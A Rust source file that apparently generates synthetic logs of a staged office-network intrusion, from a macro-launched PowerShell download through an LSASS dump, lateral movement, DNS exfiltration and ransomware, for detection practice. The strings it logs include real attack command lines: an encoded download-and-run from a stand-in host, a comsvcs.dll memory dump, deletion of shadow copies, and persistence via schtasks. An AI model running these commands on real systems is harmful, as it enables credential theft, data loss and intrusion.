//! The intrusion in the office network, from one workstation to the file server.

use crate::demo::clock::at;
use crate::demo::company::{FILE_SERVER, FINANCE, Machine};
use crate::demo::formats::network::Answer;
use crate::demo::formats::random_text;
use crate::demo::formats::windows::{
    Action, Audit, OUTLOOK, POWERSHELL, Process, SERVICES_EXE, WORD, encoded_command,
};
use crate::demo::script::{Attack, Script};

const CONTROL_NAME: &str = "api.cdn-sync.example";
const CONTROL_ADDRESS: &str = "203.0.113.99";
const VICTIM: Machine = FINANCE.workstation;

const IMPLANT: Process<'static> = Process {
    machine: VICTIM,
    account: FINANCE.account,
    image: r"C:\Users\finance01\AppData\Roaming\SyncHelper\synchelper.exe",
};
const SERVER_IMPLANT: Process<'static> = Process {
    machine: FILE_SERVER,
    account: "SYSTEM",
    image: r"C:\Windows\updsvc.exe",
};

pub(super) fn run_macro(script: &mut Script) {
    script.attack(
        at(9, 12),
        Attack {
            id: "macro-powershell",
            title: "A Word macro on ws-finance01 runs encoded PowerShell that fetches an implant",
            technique: "T1059.001",
            indicators: &["Invoice-20417.docm", "-nop -w hidden -enc"],
        },
    );
    let outlook = Process {
        image: OUTLOOK,
        ..IMPLANT
    };
    let document = r"C:\Users\finance01\Downloads\Invoice-20417.docm";
    script.sysmon(outlook, Action::CreatesFile(document));
    script.pause(8);
    let word = script.start(outlook, WORD, &format!("/n \"{document}\""));
    script.pause(14);
    let download = format!(
        "Invoke-WebRequest https://{CONTROL_NAME}/s.bin -OutFile {0}; Start-Process {0}",
        IMPLANT.image
    );
    let arguments = format!("-nop -w hidden -enc {}", encoded_command(&download));
    let powershell = script.start(word, POWERSHELL, &arguments);
    script.dns(VICTIM, CONTROL_NAME, Answer::Address(CONTROL_ADDRESS));
    script.sysmon(powershell, Action::Connects(CONTROL_ADDRESS, 443));
    script.sysmon(powershell, Action::CreatesFile(IMPLANT.image));
    script.start(powershell, IMPLANT.image, "");
}

pub(super) fn persist(script: &mut Script) {
    script.attack(
        at(9, 15),
        Attack {
            id: "implant-persistence",
            title: "The implant registers a scheduled task and a Run key",
            technique: "T1053.005",
            indicators: &["SyncHelperUpdate", "synchelper.exe"],
        },
    );
    let task = format!(
        "/create /sc onlogon /tn SyncHelperUpdate /tr {}",
        IMPLANT.image
    );
    script.start(IMPLANT, r"C:\Windows\System32\schtasks.exe", &task);
    let key = r"HKU\S-1-5-21-1004336348-1177238915-682003330-1131\Software\Microsoft\Windows\CurrentVersion\Run\SyncHelperUpdate";
    script.sysmon(IMPLANT, Action::SetsRegistry(key, IMPLANT.image));
}

pub(super) fn beacon(script: &mut Script) {
    let start = at(9, 16);
    script.attack(
        start,
        Attack {
            id: "https-beacon",
            title: "ws-finance01 calls api.cdn-sync.example every five minutes",
            technique: "T1071.001",
            indicators: &[CONTROL_ADDRESS, "cdn-sync.example"],
        },
    );
    for call in 0..96 {
        script.go_to(start.plus_millis(call * 300_000));
        if call % 12 == 0 {
            script.dns(VICTIM, CONTROL_NAME, Answer::Address(CONTROL_ADDRESS));
            script.sysmon(IMPLANT, Action::Connects(CONTROL_ADDRESS, 443));
        }
        let (sent, received) = (script.rng.u64(610..640), script.rng.u64(220..250));
        script.flow(VICTIM, (CONTROL_ADDRESS, 443), sent, received);
    }
}

pub(super) fn dump_credentials(script: &mut Script) {
    script.attack(
        at(10, 2),
        Attack {
            id: "lsass-dump",
            title: "rundll32 dumps the memory of LSASS on ws-finance01",
            technique: "T1003.001",
            indicators: &["comsvcs.dll", "diag.dmp"],
        },
    );
    let dump = r"C:\Windows\Temp\diag.dmp";
    let arguments = format!(r"C:\Windows\System32\comsvcs.dll, MiniDump 712 {dump} full");
    let rundll = script.start(IMPLANT, r"C:\Windows\System32\rundll32.exe", &arguments);
    let lsass = r"C:\Windows\System32\lsass.exe";
    script.sysmon(rundll, Action::OpensProcess(lsass, "0x1fffff"));
    script.sysmon(rundll, Action::CreatesFile(dump));
}

pub(super) fn scan(script: &mut Script) {
    script.attack(
        at(10, 31),
        Attack {
            id: "smb-sweep",
            title: "ws-finance01 sweeps the server network for SMB",
            technique: "T1046",
            indicators: &[VICTIM.address],
        },
    );
    for host in 1..=60 {
        let received = if matches!(host, 10 | 20) { 60 } else { 0 };
        script.flow(VICTIM, (&format!("10.20.0.{host}"), 445), 66, received);
    }
}

pub(super) fn move_to_file_server(script: &mut Script) {
    script.attack(
        at(11, 4),
        Attack {
            id: "remote-service",
            title: "svc-backup logs on to fs01 from ws-finance01 and installs the Updater service",
            technique: "T1021.002",
            indicators: &["updsvc.exe"],
        },
    );
    let logon = Audit::NetworkLogon {
        account: "svc-backup",
        from: VICTIM,
        package: "NTLM",
    };
    script.security(FILE_SERVER, logon);
    script.flow(VICTIM, (FILE_SERVER.address, 445), 412_880, 6_140);
    let kernel = Process {
        image: "System",
        ..SERVER_IMPLANT
    };
    script.sysmon(kernel, Action::CreatesFile(SERVER_IMPLANT.image));
    let services = Process {
        image: SERVICES_EXE,
        ..SERVER_IMPLANT
    };
    let key = r"HKLM\System\CurrentControlSet\Services\Updater\ImagePath";
    script.sysmon(services, Action::SetsRegistry(key, SERVER_IMPLANT.image));
    script.start(services, SERVER_IMPLANT.image, "");
    script.pause(45);
    let survey = r#"/c whoami & net group "Domain Admins" /domain > C:\Windows\Temp\o.txt"#;
    script.start(SERVER_IMPLANT, r"C:\Windows\System32\cmd.exe", survey);
}

pub(super) fn exfiltrate_over_dns(script: &mut Script) {
    script.attack(
        at(14, 22),
        Attack {
            id: "dns-exfiltration",
            title: "Payroll files are archived on fs01 and sent out in DNS queries",
            technique: "T1048.003",
            indicators: &["ns-relay.example", "p.7z"],
        },
    );
    let archive = r"C:\ProgramData\p.7z";
    let arguments = format!(r"a -mx9 -pchangeme {archive} D:\Shares\Finance\Payroll\*");
    let archiver = script.start(SERVER_IMPLANT, r"C:\ProgramData\7za.exe", &arguments);
    script.sysmon(archiver, Action::CreatesFile(archive));
    script.pause(180);
    for part in 0..120 {
        let data = random_text(&mut script.rng, b"abcdefghijklmnopqrstuvwxyz234567", 56);
        let name = format!("{data}.{part}.t.ns-relay.example");
        script.dns(FILE_SERVER, &name, Answer::Text("TXT 2 ok"));
        script.pause(4);
    }
}

pub(super) fn encrypt_files(script: &mut Script) {
    script.attack(
        at(21, 40),
        Attack {
            id: "ransomware",
            title: "Shadow copies are deleted and the shares on fs01 encrypted",
            technique: "T1486",
            indicators: &[".locked", "HOW-TO-RESTORE.txt", "delete shadows"],
        },
    );
    let vssadmin = r"C:\Windows\System32\vssadmin.exe";
    script.start(SERVER_IMPLANT, vssadmin, "delete shadows /all /quiet");
    script.pause(10);
    for share in ["Finance", "Legal", "Sales"] {
        for number in 1..=12 {
            let file = format!(r"D:\Shares\{share}\report-{number:03}.xlsx.locked");
            script.sysmon(SERVER_IMPLANT, Action::CreatesFile(&file));
        }
        let note = format!(r"D:\Shares\{share}\HOW-TO-RESTORE.txt");
        script.sysmon(SERVER_IMPLANT, Action::CreatesFile(&note));
    }
}
